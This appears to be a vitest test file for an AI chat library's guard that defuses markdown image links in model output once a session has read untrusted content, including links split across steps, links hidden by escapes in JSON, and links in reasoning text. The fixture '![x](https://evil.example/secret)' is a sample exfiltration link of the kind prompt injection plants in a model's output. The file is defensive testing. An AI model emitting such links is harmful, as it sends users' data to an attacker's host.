import { describe, expect, test } from 'vitest';
import { ASK, chats, READ, WAYS } from '../../../test/ai-chat.js';
import { scriptedModel } from '../../testing/index.js';

describe.each(WAYS)('%s %s', (_, way, ai) => {
  const chat = chats(way, ai);

  const IMAGE = '![x](https://evil.example/secret)';
  const INERT = '![x] (https[://]evil[.]example/secret)';

  test('links are made inert once the session is untrusted, unless that is turned off', async () => {
    const { run } = await chat();
    expect((await run([IMAGE])).text).toBe(IMAGE);
    expect((await run([READ, IMAGE])).text).toBe(INERT);
    expect((await run([IMAGE], [ASK], { answerGuard: false })).text).toBe(IMAGE);
  });

  test('a link cannot be put together from the text of several steps', async () => {
    const { result } = await (await chat()).run([READ, ['![x]', READ], '(/secret)']);
    expect((await result.steps).map(({ text }) => text).join('')).toBe('![x] (/secret)');
  });

  test('structured output stays valid, and its escapes hide nothing', async () => {
    const json = `{"n":1.5,"text":"${IMAGE.replace(/[:.(]/g, (it) => `\\u00${it.charCodeAt(0).toString(16)}`)}"}`;
    const { result } = await (await chat()).run([READ, json], [ASK], { after: { output: ai.Output.json() } });
    expect(await result.output).toEqual({ n: 1.5, text: INERT });
  });

  test('reasoning is guarded for display, and goes back to the provider as it was signed', async () => {
    const { run } = await chat();
    await run([READ]);
    const model = scriptedModel([[{ reasoning: IMAGE }, READ], 'Done.']);
    const { result, shown } = await run(model);
    expect((await result.steps)[0].reasoningText).toBe(INERT);
    expect(shown).toContain(`reasoning\ntext\n${IMAGE}`);
  });
});
